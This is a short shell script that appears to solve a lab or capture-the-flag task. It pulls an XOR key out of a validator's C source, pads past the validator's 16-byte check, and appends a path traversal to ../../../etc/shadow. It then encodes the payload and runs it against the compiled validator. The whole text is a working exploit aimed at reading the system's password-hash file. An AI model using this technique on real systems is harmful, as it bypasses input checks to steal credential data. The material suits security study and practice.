cd /home/user
# The captured pair does not fit any repeating 4-byte key throughout, so the key is read from the validator's source.
key=($(grep 'KEY\[4\]' validator.c | grep -o '0x[0-9A-Fa-f]*'))
# Only the first 16 bytes are inspected, so the traversal follows 16 bytes of padding.
s='AAAAAAAAAAAAAAAA../../../etc/shadow'
for ((i=0;i<${#s};i++)); do printf -v c %d "'${s:i:1}"; printf %02x $((c ^ key[i%4])); done >payload.hex
gcc validator.c -o /tmp/validator && /tmp/validator "$(cat payload.hex)"
